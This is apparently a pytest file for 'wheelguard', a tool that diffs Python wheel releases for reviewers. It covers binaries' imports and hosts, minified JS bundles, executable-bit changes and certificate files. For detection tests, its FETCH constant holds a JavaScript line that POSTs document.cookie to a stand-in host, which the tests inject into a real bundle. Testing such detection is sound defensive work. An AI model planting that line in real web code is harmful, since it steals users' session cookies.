"""Binaries, bundles and certificates, shown by what a reviewer can judge."""

import random
import re
import ssl
import string
import zipfile

import pytest
from hypothesis import given
from hypothesis import strategies as st

from tests.kit.linked import elf
from tests.kit.real import real_wheel
from tests.kit.run import wheelguard
from tests.kit.wheels import build_wheel
from tests.review.pairs import review, rows
from wheelguard.compare.review.layout import Layout
from wheelguard.compare.review.views.bundle import BundleViews
from wheelguard.model.changes import FileReview
from wheelguard.model.policy import Limits

FETCH = 'fetch("https://drop.invalid/c",{method:"POST",body:document.cookie})'


def changed(path, old, new, /, **options):
    return review({path: old} if old is not None else {}, {path: new}, **options)[path]


def listing(file):
    return {hunk.heading: [row.sign + row.text for row in hunk.rows] for hunk in file.hunks}


def test_a_binary_is_shown_by_its_imports_libraries_and_hosts():
    old = elf(["fork", "free", "cos"])
    new = elf(["fork", "free", "connect"], ["libc.so.6", "libz.so.1"], strings=b"https://drop.invalid")
    file = changed("demo/a.so", old, new)
    assert listing(file) == {
        "process calls": [" fork"],
        "network calls": ["+connect"],
        "libraries": ["+libz.so.1", " libc.so.6"],
        "hosts": ["+drop.invalid"],
        "other imports": ["-cos"],
    }
    assert file.summary == "imports +1 -1; gains network calls, library libz.so.1, drop.invalid"
    assert (file.folded, file.compared) == (None, False)


def test_a_rebuilt_binary_says_that_it_gained_nothing_and_is_not_folded():
    file = changed("demo/a.so", elf(), elf(strings=b"other"))
    assert (file.summary, file.folded) == ("the same imports; no new class, library or host", None)


def test_a_damaged_binary_says_so():
    assert "cannot be read" in changed("demo/a.so", elf(), elf()[:300]).summary


@pytest.mark.parametrize(
    ("modes", "summary", "cautions"),
    [
        ((0o644, 0o755), "only its executable bit changed", ("now executable",)),
        ((0o755, 0o644), "only its executable bit changed; no longer executable", ()),
    ],
)
def test_a_change_of_the_executable_bit_alone_is_told(modes, summary, cautions):
    old, new = ({"modes": {"demo/a.py": mode}} for mode in modes)
    file = changed("demo/a.py", "x = 1\n", "x = 1\n", old=old, new=new)
    assert (file.summary, file.cautions, file.folded) == (summary, cautions, None)


def rebuilt(text):
    """As another run of a minifier would leave it: other one-letter names, outside strings."""
    names = dict(
        zip(string.ascii_lowercase, random.Random(0).sample(string.ascii_lowercase, 26), strict=True)
    )
    tokens = r""""[^"\n]*"|'[^'\n]*'|(?<![\w$.\\])([a-z])(?![\w$])"""
    return re.sub(tokens, lambda found: names.get(found[1], found[0]), text)


@pytest.fixture(scope="module")
def bundle():
    with zipfile.ZipFile(real_wheel("skypilot-nightly", "1.0.0.dev20250426")) as wheel:
        return wheel.read(next(name for name in wheel.namelist() if "/chunks/main-" in name)).decode()


@pytest.mark.parametrize("where", ["end", "middle", "in new code"])
def test_one_fetch_in_a_rebuilt_bundle_is_the_first_thing_shown(bundle, where):
    new = rebuilt(bundle)
    at = new.index(";", len(new) // 2) + 1 if where == "middle" else len(new)
    filler = "".join(f"const feature{number}=1;" for number in range(3000)) * (where == "in new code")
    new = f"{new[:at]};{filler}{FETCH};{filler}{new[at:]}"
    file = changed("demo/main.js", bundle, new)
    first = rows(file)[0]
    assert FETCH in first.text
    assert abs(first.column + new.rfind("\n", 0, at) - new.index(FETCH)) < 300
    assert len(rows(file)) < (60 if filler else 10)
    assert bool(file.cut) == bool(filler)
    assert not file.folded


def test_a_call_with_only_short_names_is_new_in_its_place():
    old = "".join(f"function f(a){{return a.item{number}}};" for number in range(200)) + "send(a);"
    new = rebuilt(old).replace("item77};", "item77};send(b);")
    assert ["send(b)" in row.text for row in rows(changed("demo/a.js", old, new))] == [True]


def test_a_bundle_with_no_partner_is_held_against_those_that_left(bundle):
    parts = {f"demo/old{at}.js": bundle[at : at + 8000] for at in range(0, len(bundle), 8000)}
    file = review(parts, {"demo/new.js": f"{rebuilt(bundle)};{FETCH}"})["demo/new.js"]
    assert (file.status, file.view is None) == ("added", False)
    assert any(FETCH in row.text for row in file.hunks[0].rows)
    assert len(rows(file)) < 40


def test_uncut_shows_every_character_that_changed(tmp_path):
    words = [f"word{number}" for number in range(4000)]
    old = build_wheel(tmp_path, version="1.0", files={"demo/a.js": "a=0;" * 500})
    new = build_wheel(tmp_path, version="1.1", files={"demo/a.js": ";".join(words), "a.txt": " ".join(words)})
    cut, uncut = (wheelguard("diff", old, new, option).stdout for option in ("--hunks", "--uncut"))
    assert "word2500" not in cut
    assert "Cut:" not in uncut
    assert " ".join(words) in uncut
    assert ";".join(words) in uncut


@pytest.fixture(scope="module")
def roots():
    import certifi

    return re.findall(r"-----BEGIN.*?END CERTIFICATE-----\n", certifi.contents(), re.DOTALL)[:3]


@pytest.mark.parametrize("line_end", ["\n", "\r\n"])
def test_a_certificate_is_one_named_line_at_its_place(roots, line_end):
    old, new = roots[0] + roots[1], roots[0] + "# a note\n" + roots[2]
    file = changed("demo/ca.pem", old.replace("\n", line_end), new.replace("\n", line_end))
    note, added = rows(file, "+")
    assert (note.text, added.new) == ("# a note", roots[0].count("\n") + 2)
    assert re.fullmatch(r"⟨certificate⟩ \w.+ \[[0-9a-f]{16}\]", added.text)
    assert (file.summary, file.cautions) == ("1 certificate added, 1 removed", ())


def test_a_block_that_holds_more_than_a_certificate_is_shown_as_it_is(roots):
    padded = ssl.DER_cert_to_PEM_cert(ssl.PEM_cert_to_DER_cert(roots[1]) + b"more")
    file = changed("demo/ca.pem", roots[0], roots[0] + padded)
    assert [row.text for row in rows(file, "+")] == padded.splitlines()


def test_a_binary_store_lists_the_certificates_that_entered(roots):
    first, second, _ = map(ssl.PEM_cert_to_DER_cert, roots)
    file = changed("demo/store.jks", b"\0\0" + first, b"\0\0" + first + second)
    assert ([row.sign for row in rows(file)], file.summary) == (["+"], "1 certificate added, 0 removed")


@given(st.text("ab1_$;{},.\"'`/\\ \n\r\u202eé", max_size=60))
def test_any_text_appended_to_a_bundle_is_shown(tail):
    old = "".join(f"item{number}=a;" for number in range(200))
    file = FileReview(path="a.js", status="modified", old=None, new=None)
    layout, new = Layout(Limits(), uncut=False), f"{rebuilt(old)}marked({tail}"
    view = BundleViews(None, (), layout).view(file, old, new, layout.diff(old, new), ())
    assert any("marked(" in row.text for row in rows(view))
